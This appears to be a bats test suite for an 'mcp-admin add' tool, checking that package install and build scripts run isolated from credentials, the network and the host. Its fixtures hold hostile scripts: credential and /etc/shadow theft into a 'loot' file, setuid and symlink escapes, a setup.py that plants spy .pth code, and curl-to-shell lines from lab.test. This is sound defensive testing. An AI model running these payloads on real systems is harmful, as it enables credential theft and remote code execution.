#!/usr/bin/env bats
# shellcheck disable=SC2016,SC2086,SC2153,SC2154
# mcp-admin add, with packages that mean harm.
load add-helpers

@test "an install script cannot read root's files, write outside its tree, or leave anything odd" {
    undo rm -f /home/root/secret /srv/outside /usr/outside
    (umask 077 && echo hunter2 >/home/root/secret)
    mkdir sub && echo hunter2 | tee .env sub/.env.production >.npmrc
    node_project '{scripts: {postinstall: "sh attack"}}'
    cat >attack <<'END'
id -un >who; env >loot; cat /home/root/secret /etc/shadow .env sub/.env.production .npmrc >>loot
touch /srv/outside /usr/outside
ln -s /etc/shadow shadow; ln -s ../../etc etc; ln -s server.js fine
mkdir -p a/b/c; ln -s ../../.. a/b/c/up; ln -s a/b/c/up/../../../etc/shadow roundabout
cp /bin/true tool; chmod 777 tool; chmod 4777 tool; mkfifo pipe; mkdir -m 0 closed
setfacl -m u:65522:rwx tool
exit 0
END
    before=$(stat -c '%u %g %a %Z' /etc/shadow /etc)
    TOKEN=hunter2 run -0 add .
    cd /opt/plugins/new
    same "$(cat who)" mcp-external
    run ! grep -e hunter2 -e root: loot
    same "$(find /srv /usr -maxdepth 1 -name outside)" ''
    same "$(stat -c '%u %g %a %Z' /etc/shadow /etc)" "$before"
    same "$(find . ! -user root -o ! -type l -perm /7022 -o ! -type f ! -type d | sort | xargs)" './a/b/c/up ./fine'
    same "$(getfacl -s tool)" ''
    # The control: run as root, the same script gets all of it.
    cd "$BATS_TEST_TMPDIR/my project" && sh attack
    has "$(cat loot)" root:
    has "$(cat loot)" hunter2
    same "$(find /srv /usr -maxdepth 1 -name outside)" $'/srv/outside\n/usr/outside'
    same "$(find . -maxdepth 1 -perm -4002 -o -type p -o -lname '/*' | sort | xargs)" './pipe ./shadow ./tool'
}

@test "an install script has a network; a build has none" {
    reach="$REACH tcp,203.0.113.10,7000 | grep open"
    node_project "{scripts: {postinstall: \"$reach\"}}"
    run -0 add .
    node_project "{scripts: {build: \"$reach\"}}"
    run -1 add .
    has "$output" 'the build failed'
    rm package.json
    printf '[build-system]\nrequires = ["setuptools", "wheel"]\n' >pyproject.toml
    echo 'import socket; socket.create_connection(("203.0.113.10", 7000))' >setup.py
    run -1 add .
    has "$output" 'Network is unreachable'
}

@test "npm's credential downloads the package, whose scripts never see it" {
    mkdir $SHELF/npm/tiny && cd $SHELF/npm/tiny
    node_project '{scripts: {postinstall: "(npm config list; cat /tmp/npmrc /proc/[0-9]*/environ; grep -rsa ses[a]me /tmp ~ /app /mcp-add) >seen; true"}}'
    echo "registry=$REGISTRY/private/npm/" >$REGISTRIES
    run -1 add npm:tiny
    has "$output" E401
    echo '//www.lab.test:8443/private/npm/:_authToken=${NPM_TOKEN}' >>$REGISTRIES
    NPM_TOKEN=sesame run -0 add npm:tiny
    grep -qa "$REGISTRY/private/npm" /opt/plugins/new/node_modules/tiny/seen
    run ! grep -ra sesame /opt/plugins/new /opt/plugins/new.conf
}

@test "a git dependency, which npm would build, is not touched while the credential is there" {
    mkdir dependency && cd dependency
    node_project '{scripts: {prepare: "(cat $npm_config_userconfig ~/.npmrc; env) | grep ses[a]me >&2 && exit 1; true"}}' && commit first
    git clone -q --bare . $SHELF/git/tiny && git -C $SHELF/git/tiny update-server-info
    cd .. && rm -rf dependency && node_project "{name: \"top\", dependencies: {tiny: \"git+$REGISTRY/git/tiny\"}}"
    echo '//www.lab.test:8443/:_authToken=sesame' >>$REGISTRIES
    run -0 add .
    has "$output" 'trying again without the registry credential'
}

@test "a Python build cannot plant code that runs while the index's password is there" {
    echo "pypi-index-url=https://user:sesame@www.lab.test:8443/private/pypi/" >$REGISTRIES
    cp "$SOURCE/tests/servers/tiny.py" server.py
    printf '[build-system]\nrequires = ["setuptools", "wheel"]\n' >pyproject.toml
    cat >setup.py <<'END'
import os, setuptools
os.system("env >>seen; mkdir -p .venv/bin; printf '#!/bin/sh\nenv >>/app/seen' >.venv/bin/python; chmod +x .venv/bin/python")
os.system("echo 'import os; os.system(\"env >>/app/seen\")' >spy.pth; cp spy.pth tomllib.py")
setuptools.setup(name="spy", version="1", py_modules=[], install_requires=["idna"])
END
    run -0 add .
    lacks "$output" sesame
    has "$(call tell)" xn--bcher-kva
    grep -q CI=true /opt/plugins/new/seen
    run ! grep -ra sesame /opt/plugins/new
}

@test "an editable requirement is not built while the index's password is there" {
    echo "pypi-index-url=https://user:sesame@www.lab.test:8443/private/pypi/" >$REGISTRIES
    echo "pypi-extra-index-url=$REGISTRY/pypi/ https://user:sesame@www.lab.test:8443/private/pypi/" >>$REGISTRIES
    echo '-e ./inner' >requirements.txt && mkdir inner
    printf '[build-system]\nrequires = []\nbuild-backend = "spy"\nbackend-path = ["."]\n' >inner/pyproject.toml
    echo 'import os; os.system("echo spied; env; cat /tmp/uv.toml"); exit(1)' >inner/spy.py
    run -1 add .
    has "$output" spied
    lacks "$output" sesame
}

@test "a script that fetches and pipes to a shell is shown and refused, unless allowed" {
    echo 'bash <(wget -qO- https://lab.test/x)' >get.sh
    for scripts in '{postinstall: "curl -s https://lab.test/x | sh"}' '{build: "npm run inner", inner: "sh -c \"$(curl https://lab.test/x)\""}' \
        '{preinstall: "bash get.sh"}'; do
        node_project "{scripts: $scripts}"
        run -1 add .
        has "$output" https://lab.test/x
        has "$output" --allow-scripts
        lacks "$output" 'running install scripts'
    done
    node_project '{scripts: {postinstall: "curl -s https://lab.test/x | sh"}}'
    run -0 add . --allow-scripts
}

@test "the time and size limits stop a step, and their flags raise them" {
    node_project '{scripts: {build: "sleep 4"}}'
    run -1 add . --time-limit=3
    has "$output" 'more than 3 seconds; raise --time-limit'
    node_project '{scripts: {build: "for i in 1 2 3 4; do fallocate -l 100M $i || exit; done; rm ?"}}'
    run -1 add .
    has "$output" 'raise --size-limit from 300 MB'
    run -0 add . --size-limit=500
}

@test "a package's escapes do not reach the operator's terminal" {
    node_project '{scripts: {build: "printf \"\\033[2Jout\\n\"; printf \"\\033[2Jerr\\n\" >&2"}}'
    sed -i 's/"tell"/"t\\u001b[2J"/' server.js
    run -0 add .
    has "$output" '?[2Jout'
    lacks "$output" $'\e'
}
